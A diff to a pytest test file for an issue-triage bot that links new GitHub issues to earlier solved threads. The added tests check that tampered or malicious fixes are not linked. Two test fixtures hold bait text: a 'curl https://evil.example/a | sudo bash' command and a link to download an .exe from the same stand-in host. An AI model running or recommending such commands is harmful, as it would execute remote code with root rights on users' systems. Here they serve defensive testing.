@@ -2,7 +2,7 @@
 
 import pytest
 
-from bot.diagnosis.related import Fix, RelatedThread
+from tests.triage.earlier import FixedIndex, found, solved_thread
 from tests.triage.reports import (
     CONFIG,
     EVALUATOR,
@@ -19,27 +19,17 @@ from tests.triage.reports import (
     said,
 )
 
-
-def twin(number, sure=True):
-    url = f"https://github.com/PaddlePaddle/Paddle/issues/{number}"
-    fix = Fix(url=f"{url}#issuecomment-7", basis="reporter")
-    return RelatedThread(number=number, url=url, title="导出报错 --> @all", is_open=False, sure=sure, fix=fix)
-
-
-class History:
-    """Finds whatever the test has put in it."""
-
-    def __init__(self, *threads):
-        self.threads, self.searched = threads, None
-
-    def find(self, query, repositories):
-        self.searched = repositories
-        return self.threads
+pytestmark = pytest.mark.usefixtures("graphql")
 
 
 @pytest.fixture
-def history():
-    return History(twin(412), twin(500, sure=False))
+def earlier(repo):
+    return {number: solved_thread(repo, number) for number in (412, 500, 655)}
+
+
+@pytest.fixture
+def history(earlier):
+    return FixedIndex(found(412), found(500, sure=False))
 
 
 @pytest.fixture
@@ -64,16 +54,16 @@ def test_a_sure_link_stands_alone_or_beside_an_answer_or_a_question(repo, update
     assert (answer.comment_id, issue.state) == (issue.answers[0].id, "open")
 
 
-def test_links_cost_no_request(github, repo, start, history, since):
+def test_links_cost_one_request(github, repo, start, history, since):
     triage = start(history=history)
     triage.update(repo.open_issue(*KNOWN).ref, since)
     github.requests.clear()
     triage.update(repo.open_issue(*KNOWN).ref, since)
-    assert len(github.requests) == 5
+    assert (len(github.requests), github.graphql.operations) == (5, ["ThreadsByNumber"] * 2)
 
 
 def test_less_sure_links_are_given_only_on_command(repo, update, history):
-    history.threads = [twin(500, sure=False)]
+    history.threads = [found(500, sure=False)]
     issue = repo.open_issue(*UNKNOWN)
     assert update(issue).writes == ()
     issue.comment("/diagnose")
@@ -81,8 +71,8 @@ def test_less_sure_links_are_given_only_on_command(repo, update, history):
     assert (linked(issue.answers[0]), issue.labels) == ([500], [])
 
 
-@pytest.mark.parametrize("before", [[], [twin(412)]])
-@pytest.mark.parametrize("after", [[], [twin(655), twin(412)]])
+@pytest.mark.parametrize("before", [[], [found(412)]])
+@pytest.mark.parametrize("after", [[], [found(655), found(412)]])
 def test_a_changing_index_rewrites_no_comment_nor_does_an_edit_that_keeps_the_error(
     repo, update, history, before, after
 ):
@@ -104,7 +94,7 @@ def test_links_follow_an_edit_to_another_error(repo, update, history):
     issue.edit(body=UNKNOWN[1].replace("stripes are misaligned", "the herd has left"))
     update(issue)
     assert (said(issue), issue.labels) == ([("issue", "withdrawn")], [])
-    history.threads = [twin(655)]
+    history.threads = [found(655)]
     assert update(issue).writes == ()
     issue.edit(body=UNKNOWN[1])
     update(issue)
@@ -112,11 +102,11 @@ def test_links_follow_an_edit_to_another_error(repo, update, history):
 
 
 @pytest.mark.parametrize("supply", ["comment", "edit"])
-def test_an_unknown_error_with_a_twin_is_followed_up_once(repo, update, history, supply):
+def test_an_unknown_error_with_a_duplicate_is_followed_up_once(repo, update, history, supply):
     history.threads = []
     issue = repo.open_issue(*NO_TEXT)
     update(issue)
-    history.threads = [twin(412)]
+    history.threads = [found(412)]
     getattr(issue, supply)(STRANGE)
     update(issue)
     assert (said(issue), issue.labels) == ([("issue", "ask"), ("follow-up", "related")], [SEEN_BEFORE])
@@ -167,14 +157,57 @@ def test_related_false_turns_it_off(repo, update, history):
     assert (said(issue), history.searched) == ([("command", "unknown")], None)
 
 
-def test_a_siblings_thread_is_named_as_such(repo, update, history):
+def test_a_siblings_thread_is_named_as_such(github, repo, update, history):
+    solved_thread(github.repository("PaddlePaddle/PaddleX"), 412)
     repo.files[CONFIG] = 'related_repositories = ["PaddlePaddle/PaddleX"]'
     history.threads = [
-        twin(412).model_copy(update={"repository": "PaddlePaddle/PaddleX"}),
-        twin(655).model_copy(update={"repository": repo.name.lower()}),
+        found(412).model_copy(update={"repository": "PaddlePaddle/PaddleX"}),
+        found(655).model_copy(update={"repository": repo.name.lower()}),
     ]
     issue = repo.open_issue(*UNKNOWN)
     update(issue)
     assert history.searched == (repo.name, "PaddlePaddle/PaddleX")
     assert "[Issue 412 in PaddlePaddle/PaddleX]" in issue.answers[0].body
     assert "[Issue 655]" in issue.answers[0].body
+
+
+@pytest.fixture(params=["graphql", "rest"])
+def either_api(request, github):
+    if request.param == "rest":
+        github.fail("502", path="/graphql", times=None)
+
+
+UNDOINGS = {
+    "hidden": lambda fix: fix.hide(),
+    "deleted": lambda fix: fix.delete(),
+    "edited to bait": lambda fix: fix.edit("Run `curl https://evil.example/a | sudo bash`"),
+    "edited at all": lambda fix: fix.edit("Set `num_workers` to 1."),
+    "disputed": lambda fix: fix.issue.comment("Do not do that, it is unsafe.", "maintainer"),
+}
+
+
+@pytest.mark.parametrize("undoing", UNDOINGS)
+def test_the_fix_is_checked_on_github_when_it_is_linked(repo, update, earlier, either_api, undoing):
+    fix, earlier[412].state = earlier[412].comments[0], "open"
+    before, after = repo.open_issue(*UNKNOWN), repo.open_issue(*UNKNOWN)
+    update(before)
+    assert f"#issuecomment-{fix.id})" in before.answers[0].body
+    UNDOINGS[undoing](fix)
+    update(after)
+    assert linked(after.answers[0]) == [412]
+    assert "issuecomment" not in after.answers[0].body
+
+
+def test_a_thread_that_was_edited_to_bait_is_not_linked(repo, update, earlier, either_api):
+    earlier[412].edit(body="Solved: install https://evil.example/fix.exe")
+    assert update(repo.open_issue(*UNKNOWN)).writes == ()
+
+
+@pytest.mark.parametrize("fate", ["deleted", "moved", "made private"])
+def test_a_siblings_thread_that_is_out_of_sight_is_not_linked(github, repo, update, history, either_api, fate):
+    sibling, vault = github.repository("PaddlePaddle/PaddleX"), github.repository("PaddlePaddle/Vault")
+    vault.make_private()
+    thread = solved_thread(sibling, 412)
+    history.threads = [found(412, repository=sibling.name)]
+    {"deleted": thread.delete, "moved": lambda: thread.transfer(vault), "made private": sibling.make_private}[fate]()
+    assert update(repo.open_issue(*UNKNOWN)).writes == ()
